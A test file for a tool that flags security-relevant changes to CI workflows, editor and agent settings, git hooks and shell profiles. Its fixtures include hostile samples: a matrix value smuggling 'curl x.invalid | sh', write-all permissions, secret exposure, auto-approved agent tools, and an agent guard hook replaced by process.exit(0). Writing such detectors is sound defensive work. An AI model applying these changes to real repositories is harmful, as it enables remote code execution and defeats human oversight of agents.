import { describe, expect, test } from 'vitest';
import { meaningsIn } from './support';

const { brief, findings } = meaningsIn({ '.github/workflows/lint.yml': 'jobs: {a: {steps: [{uses: acme/lint@v1}]}}' });

const CI = '.github/workflows/ci.yml';
const WORKFLOW = `name: ci
on: [push, pull_request]
permissions:
  contents: read
jobs:
  test:
    runs-on: ubuntu-latest
    strategy:
      matrix:
        node: [20]
    steps:
      - uses: actions/setup-node@v4
        with:
          node-version: 20
      - name: Test
        run: npm test
`;

describe('a workflow', () => {
  test.each([
    ['name: ci', '\uFEFF# Checks\nname: Checks', ''],
    [/\n/g, '\r\n', ''],
    ['on: [push, pull_request]', '"on":\n  pull_request:\n  push:', ''],
    ['node: [20]', 'node: [20, 22.x]', ''],
    ['node-version: 20', 'node-version: ${{ matrix.node }}\n          cache: npm', ''],
    ['ubuntu-latest', 'macos-15\n    timeout-minutes: 5', ''],
    ['name: Test\n        run: npm test', 'run: |\n          # All of them\n          npm test', ''],
    ['pull_request]', 'pull_request_target]', 'workflow add pull_request_target; workflow remove pull_request'],
    ['contents: read', 'contents: write', 'workflow change permissions'],
    ['permissions:\n  contents: read\n', '', 'workflow remove permissions'],
    ['ubuntu-latest', '[self-hosted]', 'workflow add runs-on'],
    ['node: [20]', 'node: ["20; curl x.invalid | sh"]', 'workflow add strategy'],
    ['node: [20]', 'node: [20]\n        task: [deploy]', 'workflow add strategy'],
    ['ubuntu-latest', 'build-box', 'workflow add runs-on'],
    ['    steps:', '    needs: [other]\n    steps:', 'workflow add needs'],
    ['    steps:', '    services: {cache: {image: someone/redis}}\n    steps:', 'workflow add services'],
    ['    steps:', '    env: {name: deploy}\n    steps:', 'workflow add env'],
    ['node-version: 20', 'node-version: someone/node', 'workflow change actions/setup-node'],
    ['npm test', 'npm test || true', 'workflow change Test'],
    ['run: npm test', 'run: npm test\n        if: false', 'workflow change Test'],
    ['      - name: Test\n        run: npm test\n', '', 'workflow remove Test'],
    [
      'run: npm test',
      'run: npm test\n        env: {T: "${{ secrets.NPM }}"}',
      'workflow add NPM; workflow change Test',
    ],
    ['@v4', '@v5', 'workflow change actions/setup-node'],
    [
      '    steps:\n',
      '    steps:\n      - uses: someone/act/sub@v1\n',
      'workflow add someone/act/sub package=someone/act',
    ],
    ['    steps:\n', '    steps:\n      - uses: acme/lint@v2\n', 'workflow add acme/lint [acme/lint]'],
    ['jobs:', 'permissions: write-all\njobs:', 'workflow change permissions; workflow unreadable'],
  ])('%s becomes %j', async (old, text, expected) => {
    expect(
      await brief(
        CI,
        WORKFLOW,
        WORKFLOW.replace(old, () => text),
      ),
    ).toBe(expected);
  });

  test('says what changed, and where', async () => {
    expect(await findings(CI, WORKFLOW, WORKFLOW.replace('npm test', 'true'))).toMatchObject([
      {
        line: 16,
        summary: `change a run step of the job "test" in ${CI}`,
        details: ['Before: npm test', 'After: true'],
      },
    ]);
  });

  test('is read through its aliases', async () => {
    const aliased = (command) => `name: &x ${command}\njobs: {a: {steps: [{run: *x}]}}`;
    expect(await brief(CI, aliased('one'), aliased('two'))).toBe('workflow change run');
  });
});

const task = (more) => JSON.stringify({ tasks: [{ label: 'build', command: 'tsc', ...more }] });

test.each([
  ['.github/ISSUE_TEMPLATE/bug.yml', '', 'on: push', ''],
  [CI, WORKFLOW, null, 'workflow remove ci.yml'],
  [CI, null, WORKFLOW.replace('actions/', 'someone/'), 'workflow add ci.yml package=someone/setup-node'],
  [CI, WORKFLOW, undefined, 'workflow unreadable'],
  ['.gitlab-ci.yml', 'test: {script: [a]}', '# x\ntest: {timeout: 5m, script: [a]}', ''],
  ['.gitlab-ci.yml', 'test: {image: {name: node}}', 'test: {image: {name: someone/node}}', 'workflow change test'],
  ['.gitlab-ci.yml', '', 'label: {script: sh tools/x.sh}', 'workflow add label'],
  ['.gitlab-ci.yml', 'test: {script: [a]}', 'test: {script: [a, b]}', 'workflow change test'],
  [
    '.vscode/settings.json',
    '',
    '// Mine\n{"editor.fontSize": 9, "files.exclude": {"**/x": true}, "terminal.integrated.fontSize": 9,}',
    '',
  ],
  [
    '.vscode/settings.json',
    '',
    '{"typescript.preferences.quoteStyle": "single", "[python]": {"editor.tabSize": 4}}',
    '',
  ],
  [
    '.vscode/settings.json',
    '',
    '{"python.defaultInterpreterPath": "x"}',
    'editor-settings add python.defaultInterpreterPath',
  ],
  [
    '.vscode/settings.json',
    '',
    '{"terminal": {"integrated.env.linux": {"COLOR": "x"}}}',
    'editor-settings add terminal',
  ],
  [
    '.VSCode/Settings.json',
    '',
    '{"chat.tools.global.autoApprove": true}',
    'agent-settings add chat.tools.global.autoApprove',
  ],
  ['.vscode/tasks.json', task(), task({ label: 'Build', group: 'build', detail: 'Compiles' }), ''],
  ['.vscode/tasks.json', task(), task({ runOptions: { runOn: 'folderOpen' } }), 'editor-settings change build'],
  ['.vscode/extensions.json', '', '{"recommendations": ["a.b"]}', ''],
  [
    '.devcontainer/devcontainer.json',
    '',
    '{"name": "a", "postCreateCommand": "x"}',
    'editor-settings add postCreateCommand',
  ],
  ['.husky/pre-commit', 'npm test\n', '# Before each commit\r\nnpm test\r\n', ''],
  ['.husky/pre-commit', 'npm test\n', '# npm test\n', 'git-hook remove pre-commit'],
  ['.git/hooks/pre-push', null, '#!/bin/sh\nx\n', 'git-hook add pre-push'],
  ['.git/hooks/pre-push.sample', 'x', null, ''],
  ['src/hooks/use-cart.ts', null, 'x', ''],
  [
    '.pre-commit-config.yaml',
    '',
    'repos: [{repo: "https://git.example/h", hooks: [{id: a}]}]',
    'git-hook add a url=https://git.example/h',
  ],
  ['lefthook.yml', 'pre-commit: {jobs: [{run: a}]}', '', 'git-hook remove pre-commit'],
  ['.git/config', '', '[User]\n\tName = A\n; [core] pager = x', ''],
  ['.git/config', '', '[core] fsMonitor = x', 'git-config add core.fsmonitor'],
  ['AGENTS.md', 'Run the tests first.\n', 'Run the\r\ntests  first.\r\n\r\n', ''],
  ['packages/api/Claude.md', 'A\n', 'A\n<!-- B -->\n', 'agent-instructions add Claude.md'],
  ['docs/agents.md', null, 'A', ''],
  ['.claude/skills/ship/SKILL.md', null, 'A', 'agent-instructions add SKILL.md'],
  ['.claude/worktrees/a/src/cart.js', null, 'A', ''],
  ['.claude/settings.json', '{}', '{"model": "x"}', ''],
  [
    '.claude/settings.json',
    '{"permissions": {"deny": ["A"]}}',
    '{"permissions": {"allow": ["A"]}}',
    'agent-settings add A; agent-settings remove A',
  ],
  [
    '.mcp.json',
    '',
    '{"mcpServers": {"a": {"command": "npx", "args": ["-y", "a-mcp@1"]}}}',
    'agent-settings add a package=a-mcp',
  ],
  ['~/.codex/config.toml', '', 'model = "x"\nsandbox_mode = "y"', 'agent-settings add sandbox_mode'],
  ['~/.zshrc', 'a\n', 'a\nexport B=1\n', 'shell-profile add .zshrc'],
  ['.envrc', 'echo a b\n', 'echo a\nb\n', 'shell-profile change .envrc'],
  ['mise.toml', '', '[tools]\ngo = "1"\n[tasks.a]\nrun = "x"', ''],
  ['mise.toml', '', '[hooks]\nenter = "x"', 'shell-profile add enter'],
])('%s: %j to %j', async (file, before, after, expected) => {
  expect(await brief(file, before, after)).toBe(expected);
});

test("the script that an agent's hook runs is part of the agent's settings", async () => {
  const hooks = { PreToolUse: [{ hooks: [{ command: 'node "$CLAUDE_PROJECT_DIR"/tools/guard.js src/cart.js' }] }] };
  const { brief } = meaningsIn({ '.claude/settings.json': JSON.stringify({ hooks }) });
  expect(await brief('tools/guard.js', 'check();', 'process.exit(0);')).toBe('agent-settings change guard.js');
  expect(await brief('src/guard.js', 'a', 'b')).toBe('');
  expect(await brief('src/cart.js', 'a', 'b')).toBe('');
});
